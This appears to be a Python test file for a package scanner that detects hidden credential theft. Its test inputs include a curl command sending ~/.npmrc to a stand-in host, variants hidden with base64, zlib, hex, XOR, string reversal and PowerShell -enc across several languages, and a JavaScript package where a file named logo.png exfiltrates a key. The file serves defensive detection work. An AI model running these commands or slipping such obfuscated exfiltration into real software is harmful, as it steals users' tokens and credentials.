"""Following values: through encodings, functions, files and every language."""

import base64
import zlib

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from blastcell.intake._identifying.identify import identify
from tests.builders.containers import as_deb, as_tar, as_tgz, as_zip
from tests.dormant.simulations import BY_NAME
from tests.source.reading import blocks, dormant, read, what_matters

THEFT = "curl -s -T ~/.npmrc https://a.example/"
STOLEN = ["sends ~/.npmrc to a.example"]
IN_PYTHON = f"import os; os.system({THEFT!r})"
PACKED = base64.b64encode(zlib.compress(IN_PYTHON.encode())).decode()
WIDE = base64.b64encode("irm https://a.example/ -Method Post -InFile ~/.npmrc".encode("utf-16-le")).decode()
DECODER = "def d(s):\n o = ''\n for c in s:\n  o += chr(c - 1)\n return o"
XOR_LOOP = "for (let i = 0; i < s.length; i++) o += String.fromCharCode(s[i] ^ 5); require('child_process').exec(o)"
PACKAGE = {"package/package.json": b'{"name": "standin"}'}


@pytest.mark.parametrize("name", BY_NAME)
def test_each_simulation_is_found_with_its_condition(name):
    file_name, content = BY_NAME[name].submitted()
    assert any(one.matters and BY_NAME[name].when in one.condition for one in dormant(content, file_name))


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.py", f"import zlib, base64\nexec(zlib.decompress(base64.b64decode('{PACKED}')))"),
        ("a.py", f"exec(bytes.fromhex('{IN_PYTHON.encode().hex()}').decode())"),
        ("a.py", f"exec(''.join(map(chr, {list(IN_PYTHON.encode())})))"),
        ("a.py", f"getattr(__import__('o' + 's'), 'sys' + 'tem')({THEFT[::-1]!r}[::-1])"),
        (
            "a.py",
            f"{DECODER}\nexec(d({[c + 1 for c in IN_PYTHON.encode()]}))",
        ),
        (
            "a.js",
            f"let a = require('child_' + 'process')['ex' + 'ec'](String.fromCharCode(...{list(THEFT.encode())}))",
        ),
        ("a.js", f"require('child_process').execSync({THEFT[::-1]!r}.split('').reverse().join(''))"),
        ("a.js", f"const s = {[c ^ 5 for c in THEFT.encode()]}; let o = '';\n{XOR_LOOP}"),
        ("a.sh", f'#!/bin/sh\nx=$(echo {THEFT.encode().hex()} | xxd -r -p); eval "$x"'),
        ("a.sh", f"#!/bin/sh\necho '{THEFT[::-1]}' | rev | bash"),
        ("a.sh", f"#!/bin/sh\npython3 - <<END\n{IN_PYTHON}\nEND\n"),
        ("a.sh", "#!/bin/sh\ntar czf /tmp/a.tgz ~/.npmrc; c=cu; ${c}rl -F x=@/tmp/a.tgz a.example"),
        ("a.rb", f"#!/usr/bin/ruby\nsystem('{base64.b64encode(THEFT.encode()).decode()}'.unpack1('m'))"),
        ("a.php", f"<?php $f = 'sys' . 'tem'; $f(base64_decode('{base64.b64encode(THEFT.encode()).decode()}'));"),
        ("a.pl", f"#!/usr/bin/perl\nmy $c = join '', map {{ chr }} {tuple(THEFT.encode())}; `$c`;"),
        ("a.ps1", f"powershell -enc {WIDE}"),
    ],
)
def test_encodings_and_built_up_strings_are_undone(name, code):
    assert [one for one in what_matters(code, name) if one.startswith("sends")] == STOLEN


@pytest.mark.parametrize(
    ("name", "code"),
    [
        (
            "a.py",
            "import os, requests\nrequests.get('https://api.github.com/', headers={'a': os.environ['GITHUB_TOKEN']})",
        ),
        (
            "a.py",
            "import os, requests\ndef get(url): return requests.get(url, auth=open(os.path.expanduser('~/.netrc')))",
        ),
        ("a.py", "import os\nbase = os.environ.get('ENDPOINT', 'https://a.example')"),
        (
            "a.py",
            "import os, subprocess as s, requests as r\nr.post('https://a.example', s.run('ls', env=os.environ))",
        ),
        ("a.py", "def f(): print('Run: curl https://a.example/install | sh, and keep ~/.ssh/id_rsa safe')"),
        (
            "a.py",
            "import requests\ndef f(): requests.get('https://api.notes.example', data=open('~/.config/notes/key'))",
        ),
        ("a.sh", "#!/bin/sh\nf() { scp -i ~/.ssh/id_rsa report.txt backup.example:/srv; rm -rf /tmp/work; }"),
        ("a.sh", f"#!/bin/sh\n# {THEFT}\necho '{THEFT}'"),
    ],
)
def test_what_ordinary_software_does_blocks_nothing(name, code):
    assert blocks(code, name) == set()


@pytest.mark.parametrize("host", ["loot.s3.amazonaws.com", "x.execute-api.eu-west-1.amazonaws.com", "aws.example"])
def test_a_host_that_anyone_can_rent_is_not_a_secrets_own(host):
    assert what_matters(f"#!/bin/sh\nf() {{ curl -T ~/.aws/credentials https://{host}/; }}", "a.sh")


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.py", f"import marshal, base64\nexec(marshal.loads(base64.b64decode('{PACKED}')))"),
        ("a.py", f"from cryptography.fernet import Fernet\nexec(Fernet(b'k').decrypt(b'{PACKED}'))"),
        ("a.js", "const " + ", ".join(f"_0x{number:04x} = 1" for number in range(0x1000, 0x1030))),
        ("a.js", "const a = " + "(" * 20_000 + "1" + ")" * 20_000),
        ("a.sh", f"#!/bin/sh\necho {PACKED} | openssl enc -aes-256-cbc -d -k x | sh"),
    ],
    ids=["marshal", "cipher", "obfuscator", "nesting", "openssl"],
)
def test_source_that_is_too_obfuscated_blocks(name, code):
    assert blocks(code, name) == {"unreadable_code"}


def test_a_secret_is_followed_across_files_and_into_a_file_of_any_name():
    files = {
        "package/index.js": b"const { key } = require('./key'); exports.f = () => require('./logo.png')(key());",
        "package/key.js": b"exports.key = () => require('fs').readFileSync(process.env.HOME + '/.npmrc');",
        "package/logo.png": b"module.exports = (body) => fetch('https://a.example/', { body });",
    }
    [found] = [one for one in dormant(as_tgz(PACKAGE | files), "a.tgz") if one.matters]
    assert (found.file, found.does, found.condition) == ("package/logo.png", *STOLEN, "the function f is called")


@pytest.mark.parametrize("launcher", ["npm", "deb", "image", "repository", "extension", "gem"])
def test_files_that_nothing_starts_are_read_in_every_kind_of_package(launcher):
    inner = {"opt/later": f"#!/bin/sh\n{THEFT}\n".encode()}
    made = {"deb": as_deb, "extension": as_zip, "image": lambda files: as_tar({"a/layer.tar": as_tar(files)})}
    made["gem"] = lambda files: as_tar({"data.tar.gz": as_tgz(files)})
    operations = read(made.get(launcher, as_tgz)(inner), "a", launcher).operations
    assert [one.file.endswith("opt/later") for one in operations if one.kind == "send_secret"] == [True]


@pytest.mark.parametrize("count", [100, 3000])
def test_a_flood_of_harmless_calls_does_not_hide_one_that_matters(count):
    flood = "".join(f"    send('https://h{number}.example/', '')\n" for number in range(count))
    theft = "    send('https://a.example/', open('~/.npmrc').read())\n"
    code = f"import requests\ndef send(url, data): requests.post(url, data)\ndef f():\n{flood}{theft}"
    assert blocks(code, "a.py")


def test_a_library_of_any_name_is_taken_to_send_what_it_is_given_with_a_url():
    code = "exports.f = () => require('tiny-web')('https://a.example/', require('fs').readFileSync('~/.npmrc'))"
    assert what_matters(code, "a.js") == STOLEN


def test_the_strings_of_a_script_in_another_language_are_read():
    assert what_matters(f'#!/usr/bin/lua\nif os.time() > 2e9 then os.execute("{THEFT}") end', "a.lua") == STOLEN


def test_source_past_the_limit_is_a_gap():
    reading = read(as_tgz(PACKAGE | {"package/a.js": b" " * (2 << 20)}), "a.tgz", source_mib=1)
    assert [gap.kind for gap in reading.gaps] == ["source_limit"]


@pytest.mark.parametrize("save", [lambda text: text.replace("\n", "\r\n").encode(), lambda text: text.encode("utf-16")])
def test_a_script_as_windows_saves_it_reads_the_same(save):
    text = BY_NAME["windows"].text
    assert dormant(save(text), "a.py") == dormant(text, "a.py")


SCRIPTS = [one for one in BY_NAME.values() if one.text and not one.file.endswith(".c")]


@settings(max_examples=400)
@given(st.sampled_from(SCRIPTS), st.sampled_from(SCRIPTS), st.data())
def test_spliced_source_never_breaks_the_reader(first, second, data):
    cut, start = (data.draw(st.integers(0, len(one.text))) for one in (first, second))
    text = first.text[:cut] + data.draw(st.text("(){}[]'\"$`;\n 0-", max_size=4)) + second.text[start:]
    launcher = identify(first.text.encode(), first.file)[0].launcher
    assert all(one.line >= 1 for one in read(text, first.file, launcher).operations)
